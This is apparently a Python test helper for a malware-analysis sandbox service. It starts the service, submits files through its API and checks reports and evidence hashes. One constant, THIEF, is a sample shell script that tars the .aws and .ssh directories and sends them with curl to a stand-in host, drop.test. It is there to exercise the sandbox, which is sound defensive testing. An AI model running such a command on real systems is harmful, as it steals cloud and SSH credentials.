"""A service in a home of its own, and what it has stored, as its API shows it."""

import hashlib
import io
import json
import os
import subprocess
import time
import urllib.error
import urllib.request
import zipfile
from pathlib import Path
from urllib.parse import quote

PATIENCE_SECONDS = 600
HTTP = urllib.request.build_opener(urllib.request.ProxyHandler({}))
# A caller's DATABASE_URL or keys must not lead a test to a real installation.
ENVIRONMENT = {"PATH": os.environ["PATH"] + ":/usr/sbin:/sbin"}
# It sends the guest's decoy keys to the simulated internet.
THIEF = b"#!/bin/sh\ncd && tar cz .aws .ssh | curl -s --data-binary @- http://drop.test/ > /dev/null\necho $((6 * 7))\n"


def expect(what, found, wanted):
    if found != wanted:
        raise AssertionError(f"{what}: found {found!r:.2000}, and wanted {wanted!r:.2000}")


def wait_until(what, condition):
    deadline = time.monotonic() + PATIENCE_SECONDS
    while not (found := condition()):
        if time.monotonic() > deadline:
            raise AssertionError(f"waited in vain until {what}")
        time.sleep(0.1)
    return found


def run(command, environment=None, **options):
    done = subprocess.run(command, env={**ENVIRONMENT, **(environment or {})}, stdin=subprocess.DEVNULL,
                          capture_output=True, text=True, timeout=PATIENCE_SECONDS, **options)
    if done.returncode:
        raise AssertionError(f"{command} ended with {done.returncode}: {done.stdout}{done.stderr}")
    return done.stdout.strip()


def borrow(prepared, home, parts=("guests", "authority", "rules")):
    home.mkdir(exist_ok=True)
    run(["cp", "-al", *(prepared / part for part in parts if (prepared / part).exists()), home])
    return home


def archive(members):
    packed = io.BytesIO()
    with zipfile.ZipFile(packed, "w") as folder:
        for name, content in members.items():
            folder.writestr(name, content)
    return packed.getvalue()


class Service:
    """Runs inside `with`."""

    def __init__(self, program, home, workers, environment=None):
        self.program, self.home, self.workers = program, home, workers
        self.environment = {**ENVIRONMENT, "VIVARIUM_HOME": str(home), **(environment or {})}
        self.log = Path(f"{home}.log")

    def __enter__(self):
        with self.log.open("w") as log:
            self.process = subprocess.Popen(
                [self.program, "serve", "--listen", "127.0.0.1:0", "--workers", str(self.workers)],
                env=self.environment, stdin=subprocess.DEVNULL, stdout=subprocess.DEVNULL, stderr=log)
        try:
            self.url = wait_until("the service listened", self.logged_url)
        except BaseException:
            self.process.kill()
            self.process.wait()
            raise
        return self

    def __exit__(self, _kind, error, _trace):
        self.process.terminate()
        try:
            status = self.process.wait(PATIENCE_SECONDS)
        finally:
            self.process.kill()
        if error:
            error.add_note(self.log.read_text()[-3000:])
        else:
            expect("the status of serve", status, 0)

    def logged_url(self):
        if self.process.poll() is not None:
            raise AssertionError(f"serve ended: {self.log.read_text()}")
        lines = self.log.read_text().split("\n")[:-1]
        return next((json.loads(line)["url"] for line in lines if '"listening"' in line), None)

    def command(self, *arguments):
        return run([self.program, *arguments], self.environment)

    def token(self, name, role):
        return self.command("token", "create", name, "--role", role)


class Client:
    def __init__(self, service, token):
        self.url, self.token = service.url, token

    def send(self, method, path, body=None, kind="application/json"):
        headers = {"Authorization": f"Bearer {self.token}", "Content-Type": kind}
        request = urllib.request.Request(f"{self.url}/api/v1/{path}", body, headers, method=method)
        try:
            answer = HTTP.open(request, timeout=2 * PATIENCE_SECONDS)
        except urllib.error.HTTPError as refusal:
            answer = refusal
        with answer:
            return answer.status, answer.read()

    def read(self, path, method="GET", body=None, kind="application/json"):
        status, content = self.send(method, path, body, kind)
        if status >= 300:
            raise AssertionError(f"{method} {path} gave {status}: {content}")
        return content

    def get(self, path):
        return json.loads(self.read(path))

    def submit(self, name, content):
        form = (f'--boundary\r\nContent-Disposition: form-data; name="file"; filename="{name}"\r\n\r\n'.encode()
                + content + b"\r\n--boundary--\r\n")
        return json.loads(self.read("analyses", "POST", form, "multipart/form-data; boundary=boundary"))["id"]

    def override(self, id, verdict):
        self.read(f"analyses/{id}/override", "PUT", json.dumps({"verdict": verdict, "reason": "A test"}).encode())

    def finished(self, id):
        summary = self.get(f"analyses/{id}?wait={PATIENCE_SECONDS}")
        expect(f"the status of submission {id}", summary["status"], "done")
        return summary

    def report(self, id, revision=1):
        return self.get(f"analyses/{id}/report?revision={revision}")

    def evidence(self, id, scratch):
        """Downloads every file, checks it against its hash, and returns the hashes by path."""
        listed = {file["path"]: file["sha256"] for file in self.get(f"analyses/{id}/evidence")["files"]}
        expect(f"submission {id} has a manifest", "manifest.json" in listed, True)
        for path, sha256 in listed.items():
            content = self.read(f"analyses/{id}/evidence/file?path={quote(path)}")
            if hashlib.sha256(content).hexdigest() != sha256:
                # What could run comes in a locked ZIP, which Python would take seconds for each megabyte to open.
                (scratch / "download.zip").write_bytes(content)
                content = subprocess.check_output(["unzip", "-p", "-P", "infected", scratch / "download.zip"])
            expect(f"the hash of {path} in submission {id}", hashlib.sha256(content).hexdigest(), sha256)
        return listed
